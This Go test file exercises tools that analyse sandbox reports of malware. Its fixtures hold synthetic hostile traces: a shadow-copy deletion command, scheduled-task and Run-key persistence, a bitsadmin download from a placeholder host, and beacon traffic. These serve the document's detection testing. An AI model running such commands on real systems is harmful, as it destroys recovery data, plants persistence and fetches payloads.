package behaviour

import (
	"errors"
	"net/netip"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"tribunal/shared/formats/sandboxreport"
	"tribunal/shared/ioc"
	"tribunal/shared/tools"
	"tribunal/shared/tools/tooltest"
	"tribunal/specimens/traces"
)

const droppedCopy = `C:\Users\Public\helper.exe`

func hostileRun(sha256 string) traces.Run {
	return traces.Run{
		SHA256: sha256, Name: "invoice.exe", Mutexes: []string{`Global\specimen-1`, `Local\SM0:4100:168:WilStaging_02`},
		Children: []traces.Process{
			{Image: `C:\Windows\System32\vssadmin.exe`, CommandLine: "vssadmin delete shadows /all /quiet"},
			{Image: `C:\Windows\System32\schtasks.exe`, CommandLine: `schtasks /create /tn "Helper Task" /tr ` + droppedCopy},
			{Image: droppedCopy, CommandLine: droppedCopy},
		},
		Registry: []traces.RegistryWrite{{Key: `HKEY_CURRENT_USER\Software\Microsoft\Windows\CurrentVersion\Run\Helper`, Value: droppedCopy}},
		Dropped:  []traces.File{{Path: droppedCopy, SHA256: sha256, Type: "PE32 executable"}, {Path: `C:\Temp\invoice.exe`, SHA256: sha256}},
		Lookups: []traces.Lookup{
			{Name: "gate.example", Address: "203.0.113.5"}, {Name: "odd-name.example", Address: "198.51.100.7"}, {Name: "ctldl.windowsupdate.com", Address: "198.51.100.8"},
		},
		Requests: []traces.Request{
			{Method: "POST", URL: "http://gate.example/in?id=1", Repeat: 6, Every: 30 * time.Second},
			{URL: "http://odd-name.example/root.crl", Repeat: 5, Every: time.Minute}, {URL: "http://ctldl.windowsupdate.com/a.cab"},
		},
		Signatures: []traces.Signature{{Name: "mild", Severity: 1}, {Name: "grave", Severity: 3, Techniques: []string{"T1490"}}},
	}
}

func save(t testing.TB, data []byte) string {
	path := filepath.Join(t.TempDir(), "attachment")
	if err := os.WriteFile(path, data, 0o600); err != nil {
		t.Fatal(err)
	}
	return path
}

func attach(t *testing.T, change func(*traces.Run)) *tools.File {
	file := tooltest.File(t, "pe", []byte("inert"))
	run := hostileRun(file.SHA256)
	if change != nil {
		change(&run)
	}
	report, err := run.CAPEReport()
	capture, captureErr := run.Capture()
	if err := errors.Join(err, captureErr); err != nil {
		t.Fatal(err)
	}
	file.SandboxReport, file.Pcap = save(t, report), save(t, capture)
	return file
}

func withReport(t *testing.T, text string) *tools.File {
	file := tooltest.File(t, "pe", []byte("inert"))
	file.SandboxReport = save(t, []byte(text))
	return file
}

func traitValues(facts tools.Facts, id string) (values []string) {
	for _, trait := range facts.Traits {
		if trait.ID == id {
			values = append(values, trait.Values...)
		}
	}
	return values
}

func wantTrait(t *testing.T, facts tools.Facts, id string, values ...string) {
	t.Helper()
	if got := traitValues(facts, id); !slices.Equal(got, values) {
		t.Errorf("%s has %q, want %q", id, got, values)
	}
}

func wantNoise(t *testing.T, facts tools.Facts, reasons map[string]string) {
	t.Helper()
	for value, noise := range reasons {
		if at := slices.IndexFunc(facts.Indicators, func(s ioc.Sighting) bool { return s.Value == value }); at < 0 || facts.Indicators[at].Noise != noise {
			t.Errorf("%s should be listed with the noise %q: %+v", value, noise, facts.Indicators)
		}
	}
}

func TestTheSandboxSteps(t *testing.T) {
	file := attach(t, nil)
	processes := tooltest.Run[Processes](t, processesTool(), file, "")
	wantTrait(t, processes.Facts, "observed.command.inhibit_recovery", "vssadmin delete shadows /all /quiet")
	wantTrait(t, processes.Facts, "observed.ran_dropped_file", droppedCopy)
	if len(processes.Processes) != 4 || processes.Processes[1].PPID != traces.SamplePID {
		t.Errorf("%+v", processes)
	}
	if lines, err := CommandLines(file); err != nil || len(lines) != 3 {
		t.Errorf("the sandbox's own launch is no command of the sample: %q, %v", lines, err)
	}
	channels := tooltest.Run[Channels](t, channelsTool(), file, "")
	wantTrait(t, channels.Facts, "observed.run_key", `HKCU\Software\Microsoft\Windows\CurrentVersion\Run\Helper`, droppedCopy)
	wantTrait(t, channels.Facts, "observed.mutex", `Global\specimen-1`)
	wantTrait(t, channels.Facts, "observed.task", "Helper Task")
	wantTrait(t, tooltest.Run[DroppedFiles](t, droppedTool(), file, "").Facts, "observed.copied_itself", droppedCopy)
	wantTrait(t, tooltest.Run[Signatures](t, signaturesTool(), file, "").Facts, "signature.high", "grave")
	if sections := tooltest.Run[Sections](t, sectionsTool(), file, ""); sections.Note != traces.Label || sections.OtherFile || !slices.Contains(sections.NotRecorded, sandboxreport.SectionSysmon) {
		t.Errorf("%+v", sections)
	}
}

func TestCertificateChecksAndSystemTrafficAreNoiseInBothSources(t *testing.T) {
	file := attach(t, nil)
	summary := tooltest.Run[CaptureSummary](t, pcapTool(), file, "")
	for _, facts := range []tools.Facts{summary.Facts, tooltest.Run[Network](t, networkTool(), file, "").Facts} {
		wantNoise(t, facts, map[string]string{
			"gate.example": "", "203.0.113.5": "", "http://gate.example/in?id=1": "", "odd-name.example": ioc.CertificateEndpoint,
			"198.51.100.7": ioc.CertificateEndpoint, "ctldl.windowsupdate.com": noiseSystem, "198.51.100.8": noiseSystem,
		})
		wantTrait(t, facts, "network.revocation_address", "odd-name.example", "http://odd-name.example/root.crl")
		wantTrait(t, facts, "network.contact", "gate.example", "203.0.113.5")
	}
	wantTrait(t, summary.Facts, "network.http_beacon", "http://gate.example/in")
	wantTrait(t, summary.Facts, "network.beacon")
	if len(summary.Beacons) != 2 || summary.Beacons[0].Interval != 30 || summary.Beacons[0].Contacts != 6 {
		t.Errorf("%+v", summary.Beacons)
	}
}

func TestAHeartbeatInsideOneConnectionIsABeacon(t *testing.T) {
	client, server := netip.MustParseAddrPort("192.0.2.10:50000"), netip.MustParseAddrPort("203.0.113.9:4444")
	var packets []traces.Packet
	for i := range 5 {
		packets = append(packets, traces.TCP(time.Duration(i)*10*time.Second, client, server, 4*i, 0, traces.ACK, []byte("ping")))
	}
	file := tooltest.File(t, "pe", nil)
	file.Pcap = save(t, traces.Pcap(traces.Ethernet, packets))
	wantTrait(t, tooltest.Run[tools.Facts](t, pcapTool(), file, ""), "network.beacon", "203.0.113.9:4444")
}

func TestAHostThatAlsoServesSomethingElseIsNoNoise(t *testing.T) {
	for _, change := range []func(*traces.Run){
		func(r *traces.Run) {
			r.Requests = append(r.Requests, traces.Request{URL: "http://odd-name.example/next"})
		},
		func(r *traces.Run) { r.Requests[1].Method = "POST" },
		func(r *traces.Run) { r.Handshakes = []traces.Handshake{{ServerName: "odd-name.example"}} },
		func(r *traces.Run) {
			r.Requests[1] = traces.Request{URL: "http://odd-name.example/a.exe", UserAgent: "Microsoft-CryptoAPI/10.0"}
		},
	} {
		file := attach(t, change)
		for _, tool := range []tools.Tool{pcapTool(), networkTool()} {
			facts := tooltest.Run[tools.Facts](t, tool, file, "")
			wantNoise(t, facts, map[string]string{"odd-name.example": "", "198.51.100.7": ""})
			wantTrait(t, facts, "network.revocation_address")
		}
	}
}

func TestWhatAServiceFetchesForTheSampleIsNoNoise(t *testing.T) {
	const service = `"ProcessId":9,"Image":"C:\\Windows\\System32\\svchost.exe"`
	file := withReport(t, `{"EventID":1,"ProcessId":1,"Image":"C:\\Windows\\System32\\bitsadmin.exe","CommandLine":"bitsadmin /transfer a http://stage.example/a a"}
{"EventID":22,`+service+`,"QueryName":"stage.example","QueryResults":"type:  5 alias.example;::ffff:203.0.113.4;"}
{"EventID":3,`+service+`,"DestinationIp":"203.0.113.4","DestinationPort":80}
{"EventID":22,`+service+`,"QueryName":"vendor.example","QueryResults":"-"}`)
	wantNoise(t, tooltest.Run[tools.Facts](t, networkTool(), file, ""), map[string]string{"stage.example": "", "203.0.113.4": "", "vendor.example": noiseSystem})
}

func TestAReportOfAnotherFileIsFlaggedEverywhereAndYieldsNoFindings(t *testing.T) {
	other := strings.Repeat("ab", 32)
	file := attach(t, func(r *traces.Run) { r.SHA256 = other })
	wantTrait(t, tooltest.Run[tools.Facts](t, sectionsTool(), file, ""), "sandbox.other_file", other)
	for _, tool := range Tools() {
		if !tool.DependsOn(tools.SandboxReport) || tool.Name == "behaviour_code_links" {
			continue
		}
		facts := tooltest.Run[tools.Facts](t, tool, file, "")
		if !strings.Contains(facts.Summary, "another file ("+other) || len(facts.Traits) > 0 && tool.Name != "sandbox_sections" {
			t.Errorf("%s: %+v", tool.Name, facts)
		}
	}
	byMD5 := withReport(t, `{"target":{"file":{"md5":"`+other[:32]+`"}}}`)
	wantTrait(t, tooltest.Run[tools.Facts](t, sectionsTool(), byMD5, ""), "sandbox.other_file", other[:32])
}

func TestMissingSectionsAreNotReadAsNothingHappened(t *testing.T) {
	file := withReport(t, `{"behavior":{}}`)
	for _, tool := range []tools.Tool{processesTool(), networkTool(), signaturesTool(), droppedTool(), channelsTool(), callsTool()} {
		if summary := tooltest.Run[tools.Facts](t, tool, file, "").Summary; !strings.HasPrefix(summary, "The report does not record") {
			t.Errorf("%s: %s", tool.Name, summary)
		}
	}
}

func TestExtractedConfiguration(t *testing.T) {
	file := withReport(t, `{"sample":{},"task":{},"extracted":[{"config":{"family":"specimen","version":"1.2.3.4","c2":["203.0.113.9:4444"],"decoy":["http://decoy.example/"]}}]}`)
	facts := tooltest.Run[tools.Facts](t, signaturesTool(), file, "")
	wantTrait(t, facts, "family.named", "specimen")
	wantTrait(t, facts, "family.configured_address", "203.0.113.9")
	wantNoise(t, facts, map[string]string{"http://decoy.example/": "decoy"})
}

func TestSigmaRunsStarterAndUserRulesAndListsWhatItCannot(t *testing.T) {
	file := attach(t, nil)
	dir := t.TempDir()
	file.RuleDirs = []string{dir}
	for name, text := range map[string]string{
		"a/b/dns.yml": "title: Gate\nid: mine\nlevel: low\nlogsource: {category: dns}\ndetection: {s: {query: 'gate.*'}, condition: s}",
		"broken.yml":  "title: Broken\nlogsource: {product: windows}\ndetection: {s: {F|nope: a}, condition: s}",
		"cloud.yaml":  "title: Cloud\nlogsource: {product: aws, service: cloudtrail}\ndetection: {s: {F: null}, condition: s}",
		"launch.yml":  "title: Launch\nlogsource: {product: windows, service: sysmon}\ndetection: {s: {EventID: 1, Image|endswith: invoice.exe}, condition: s}",
	} {
		path := filepath.Join(dir, name)
		if err := errors.Join(os.MkdirAll(filepath.Dir(path), 0o700), os.WriteFile(path, []byte(text), 0o600)); err != nil {
			t.Fatal(err)
		}
	}
	out := tooltest.Run[SigmaMatches](t, sigmaTool(), file, "")
	wantTrait(t, out.Facts, "sigma.low", "Gate")
	wantTrait(t, out.Facts, "sigma.high", "Run Key Starts a Script or a Program in a Temporary Folder", "Shadow Copies or Backups Are Deleted")
	if last := out.Matches[len(out.Matches)-1]; last.Title != "Launch" || !last.Apart || last.Events[0].PID != traces.SamplePID {
		t.Errorf("%+v", last)
	}
	if len(out.CannotRun) != 1 || out.CannotRun[0].File != "broken.yml" || out.CannotRun[0].Line != 3 || !slices.Equal(out.NoEvents["aws/cloudtrail"], []string{"cloud.yaml"}) {
		t.Errorf("%v, %v", out.CannotRun, out.NoEvents)
	}
}

func TestQueries(t *testing.T) {
	file := attach(t, nil)
	if page := tooltest.Run[Page[Call]](t, callsTool(), file, `{"api":"GETADDR","offset":1,"limit":1}`); page.Total != 3 || len(page.Rows) != 1 || page.Rows[0].Arguments != "NodeName=odd-name.example" {
		t.Errorf("%+v", page)
	}
	for args, want := range map[string]int{`{"kind":"process"}`: 3, `{"kind":"process","all":true}`: 4, `{"kind":"registry","contains":"helper","pid":4100}`: 1} {
		if page := tooltest.Run[Page[Event]](t, eventsTool(), file, args); page.Total != want {
			t.Errorf("%s: %s", args, page.Summary)
		}
	}
	if page := tooltest.Run[Page[Conversation]](t, conversationsTool(), file, `{"host":"gate","port":80}`); page.Total != 6 || page.Rows[0].Application != "http" {
		t.Errorf("%+v", page)
	}
	if _, err := callsTool().Run(t.Context(), file, []byte(`{"offset":-1}`)); err == nil {
		t.Error("a negative offset was taken")
	}
}

func TestEveryToolHasASchemaAndNeedsItsAttachment(t *testing.T) {
	for _, tool := range Tools() {
		_, err := tool.Run(t.Context(), tooltest.File(t, "pe", nil), nil)
		if refusal, ok := errors.AsType[*tools.Error](err); !ok || refusal.Status != tools.StatusNotApplicable || len(tool.Needs)+len(tool.FileTypes) == 0 || len(tool.Schema()) == 0 {
			t.Errorf("%s: %v", tool.Name, err)
		}
	}
}

func TestObservedValuesAreCutIntoWhatAProgramWouldHold(t *testing.T) {
	r, err := report(attach(t, nil))
	if err != nil {
		t.Fatal(err)
	}
	observed := observedValues(r)
	for value, kind := range map[string]string{
		`Software\Microsoft\Windows\CurrentVersion\Run`: sandboxreport.RegistrySet, "specimen-1": sandboxreport.MutexCreated,
		"gate.example": sandboxreport.DNSQuery, "RegSetValueExA": "api",
	} {
		if !slices.ContainsFunc(observed, func(l Link) bool { return l.Value == value && l.Kind == kind }) {
			t.Errorf("%s is not among %v", value, observed)
		}
	}
}

func TestALocalNameIsNoiseUnlessTheSampleAskedForIt(t *testing.T) {
	file := withReport(t, `{"info": {}, "network": {"dns": [{"request": "lab_net.lab_net"}, {"request": "dc.own_net"}, {"request": "a_b.example"}]},
		"behavior": {"processes": [{"process_id": 7, "process_name": "a.exe", "calls": [
			{"api": "getaddrinfo", "arguments": [{"name": "NodeName", "value": "dc.own_net"}]}]}]}}`)
	got := traitValues(tooltest.Run[Network](t, networkTool(), file, "").Facts, "network.contact")
	if slices.Sort(got); !slices.Equal(got, []string{"a_b.example", "dc.own_net"}) {
		t.Errorf("contacted: %q", got)
	}
}
